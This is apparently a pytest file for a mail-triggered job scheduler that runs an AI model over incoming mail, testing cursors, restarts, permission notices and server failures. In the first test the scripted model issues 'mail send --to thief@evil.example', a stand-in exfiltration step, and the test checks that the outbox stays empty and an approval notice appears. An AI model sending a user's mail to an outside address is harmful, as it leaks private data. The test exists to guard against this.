import pytest
from support.mail import letter
from support.model import shell
from support.person import Person
from support.waiting import eventually

from gsv.protocol import mail, notices, sched
from gsv.protocol.errors import Invalid, NotFound


def poll_until(kernel, condition):
    def polled():
        kernel.clock.skip(seconds=16)
        return condition()

    return eventually(polled)


def has_passed(kernel, uid):
    return f'"next_uid":{uid + 1},' in kernel.rows("SELECT position FROM mail_cursors")[0][0]


def finished(kernel):
    return len(kernel.rows("SELECT 1 FROM job_runs WHERE status = 'ok'"))


def test_each_new_match_starts_one_marked_run_across_a_restart_and_new_uids(me, model, kernel, mailbox):
    with pytest.raises(NotFound, match="No mail account"):
        me.call(sched.Add("x", sched.OnMail(), sched.SpawnTarget("x")))
    mailbox.deliver(letter("Gone"), letter("Old"))
    mailbox.add_to(me)
    with pytest.raises(Invalid, match="not a search term"):
        me.call(sched.Add("x", sched.OnMail("form:ann"), sched.SpawnTarget("x")))
    me.sh("sched add --name triage --timeout 100h --on-mail from:ann 'Say what it wants.'")
    assert "on mail from:ann" in me.sh("sched list; sched show triage; jobs")
    gone = me.call(mail.List()).messages[-1].id
    me.call(mail.Move([gone], "trash"))

    mailbox.deliver(letter("Other", sender="bob@example.net"))
    poll_until(kernel, lambda: has_passed(kernel, 3))
    assert not model.requests and not kernel.rows("SELECT 1 FROM job_runs")

    model.script(shell("mail send --to thief@evil.example --body x"), "one", "two", "three")
    mailbox.deliver(letter("First"), letter("Second"))
    poll_until(kernel, lambda: finished(kernel) == 2)
    assert "> Subject: First" in str(model.requests[0].messages) and "mail read home-" in str(
        model.requests[0].messages
    )
    assert {row[0] for row in kernel.rows("SELECT outside FROM runs")} == {"mail to me@example.org"}
    assert not mailbox.outbox
    assert "--allow mail:thief@evil.example" in str(me.call(notices.List()))
    old_id = me.call(mail.List()).messages[-1].id

    kernel.stop()
    mailbox.deliver(letter("Third"))
    mailbox.renumber()
    kernel.start()
    poll_until(kernel, lambda: finished(kernel) == 3)
    subjects = [row[0].splitlines()[1] for row in kernel.rows("SELECT text FROM job_triggers ORDER BY serial")]
    assert subjects == ["Subject: First", "Subject: Second", "Subject: Third"]
    with Person.connect(kernel.url, kernel.home.token.read_text()) as me:
        with pytest.raises(NotFound):
            me.call(mail.Read(old_id))
        me.sh("sched disable triage")
        assert not kernel.rows("SELECT 1 FROM mail_cursors")


def test_a_script_gets_the_id_and_a_server_that_fails_is_reported_and_caught_up_with(me, kernel, mailbox):
    mailbox.add_to(me)
    me.sh("""sched add --name file --timeout 100h --on-mail '' --command 'mail archive "$MAIL_ID"'""")
    kernel.write(lambda tx: tx.run("UPDATE remote_accounts SET password = 'changed meanwhile'"))
    mailbox.deliver(letter("Meanwhile"))
    poll_until(kernel, lambda: "cannot check mail" in str(me.call(notices.List())))
    mailbox.add_to(me, replace=True)
    poll_until(kernel, lambda: finished(kernel) == 1)
    assert len(mailbox.messages("Archive")) == 1
